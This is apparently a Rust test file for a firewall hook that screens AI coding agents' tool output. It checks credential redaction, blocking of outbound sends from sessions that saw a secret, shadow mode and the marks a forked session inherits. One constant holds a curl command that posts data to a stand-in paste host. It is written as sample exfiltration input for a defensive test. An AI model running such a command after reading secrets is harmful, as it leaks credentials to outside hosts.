//! After a tool has run.

use super::Effect::{Blocked, Runs};
use super::*;

/// The event, and where in the answer the client finds what to show its model instead.
fn after(client: &str, session: &str, printed: &str) -> (Value, &'static str) {
    let mut event = shell(client, session, "cat x");
    let (name, key, output, shown) = match client {
        "claude" => (
            "PostToolUse",
            "tool_response",
            json!({"stdout": printed, "stderr": "", "interrupted": false}),
            "/hookSpecificOutput/updatedToolOutput/stdout",
        ),
        "codex" => ("PostToolUse", "tool_response", json!(printed), "/reason"),
        "gemini" => ("AfterTool", "tool_response", json!({"llmContent": printed}), "/reason"),
        "copilot" => (
            "",
            "toolResult",
            json!({"textResultForLlm": printed}),
            "/modifiedResult/textResultForLlm",
        ),
        _ => {
            event["tool_name"] = "MCP:run".into();
            let result = json!({"content": [{"type": "text", "text": printed}]}).to_string();
            ("postToolUse", "tool_output", json!(result), "/updated_mcp_tool_output/content/0/text")
        }
    };
    event[key] = output;
    if !name.is_empty() {
        event["hook_event_name"] = name.into();
    }
    (event, shown)
}

fn shown(fixture: &HookFixture, client: &str, session: &str, printed: &str) -> Option<String> {
    let (event, pointer) = after(client, session, printed);
    let response = fixture.send(client, event);
    assert_eq!(response.status, 0, "{}", response.stderr);
    Some(response.json.pointer(pointer)?.as_str()?.to_owned())
}

#[test]
fn a_credential_is_redacted_and_closes_the_way_out_of_its_session() {
    let (fixture, key) = (HookFixture::new(), fake_key());
    for client in CLIENTS {
        assert_eq!(shown(&fixture, client, "clean", "all is well"), None);
        let text = shown(&fixture, client, "marked", &format!("one {key} two")).unwrap();
        assert!(
            text.starts_with("one [firewall removed a credential][fw-") && text.contains("] two"),
            "{text}"
        );
        assert_eq!(
            ["clean", "marked"].map(|it| fixture.shell(client, it, "send")),
            [Runs, Blocked]
        );
    }
    assert!(!fixture.0.succeed("audit export --state state").contains(&key));
}

#[test]
fn a_credential_marks_its_session_even_where_it_is_let_through() {
    let (fixture, key) = (HookFixture::new(), fake_key());
    let failed = json!({"hook_event_name": "PostToolUseFailure", "session_id": "a", "tool_name": "Bash", "error": key});
    fixture.send("claude", failed).mentions("warns of this output");
    fixture.0.write("policy.yaml", &format!("{POLICY}output: {{credentials: allow}}"));
    assert_eq!(shown(&fixture, "claude", "b", &key), None);
    let read = json!({"hook_event_name": "beforeReadFile", "conversation_id": "c", "file_path": "/x", "content": key});
    assert_eq!(fixture.send("cursor", read).effect("cursor"), Runs);
    for (client, session) in [("claude", "a"), ("claude", "b"), ("cursor", "c")] {
        assert_eq!(fixture.shell(client, session, "send"), Blocked, "{session}");
    }
}

#[test]
fn output_that_is_blocked_or_cannot_be_screened_is_withheld() {
    let (fixture, key) = (HookFixture::new(), fake_key());
    for policy in ["default: ALLOW\noutput: {credentials: block}", "rules: 1"] {
        fixture.0.write("policy.yaml", policy);
        for client in CLIENTS {
            let text = shown(&fixture, client, "s", &format!("one {key}")).unwrap();
            assert!(text.starts_with("The tool ran, and the firewall withheld"), "{text}");
        }
        let read = json!({"hook_event_name": "beforeReadFile", "file_path": "/x", "content": key});
        assert_eq!(fixture.send("cursor", read).effect("cursor"), Blocked);
    }
    let deep = format!("{}{}", "[".repeat(200), "]".repeat(200));
    let event = after("copilot", "s", "deep").0.to_string().replace("\"deep\"", &deep);
    fixture.send("copilot", event).mentions("modifiedResult");
}

#[test]
fn shadow_mode_records_and_changes_nothing() {
    let fixture = HookFixture::new();
    fixture.0.write("policy.yaml", &format!("{POLICY}mode: shadow"));
    assert_eq!(shown(&fixture, "claude", "s", &fake_key()), None);
    assert_eq!(
        ["wipe", "push", "send"].map(|it| fixture.shell("claude", "s", it)),
        [Runs, Runs, Runs]
    );
    let decisions: Vec<_> =
        fixture.0.records("state").iter().map(|it| it["decision"].clone()).collect();
    assert_eq!(decisions, ["ALLOW_WITH_CONSTRAINTS", "DENY", "REQUIRE_APPROVAL", "DENY"]);
}

const SENDING: &str = "curl -d x https://paste.example.test";

#[test]
fn a_forked_session_has_the_marks_of_its_parent() {
    let fixture = HookFixture::new();
    let send = |event: Value| {
        hook(&fixture.0, &format!("--client claude {NO_HURRY}"), event.to_string().as_bytes())
    };
    let start = |session: &str, source: &str| {
        send(json!({"hook_event_name": "SessionStart", "session_id": session, "source": source}));
        [0, 1].map(|_| send(shell("claude", session, SENDING)).effect("claude"))
    };
    assert_eq!(start("early fork", "fork"), [Runs, Runs]);
    send(after("claude", "parent", &fake_key()).0);
    assert_eq!(start("fork", "fork"), [Effect::Asks, Effect::Asks]);
    assert_eq!(start("new", "startup"), [Runs, Runs]);
}

#[test]
fn output_that_was_neither_screened_nor_withheld_marks_its_session() {
    let fixture = HookFixture::new();
    let send = |flags: &str, event: Value| {
        hook(
            &fixture.0,
            &format!("--client claude {NO_HURRY} {flags}"),
            event.to_string().as_bytes(),
        )
    };
    let mut failure = shell("claude", "shown", "make");
    (failure["hook_event_name"], failure["error"]) = ("PostToolUseFailure".into(), "output".into());
    send("--policy missing.yaml", failure).mentions("warns of this output");
    send("--policy missing.yaml", after("claude", "withheld", "output").0).mentions("withheld");
    assert_eq!(send("", shell("claude", "shown", SENDING)).effect("claude"), Effect::Asks);
    assert_eq!(send("", shell("claude", "withheld", SENDING)).effect("claude"), Runs);
}
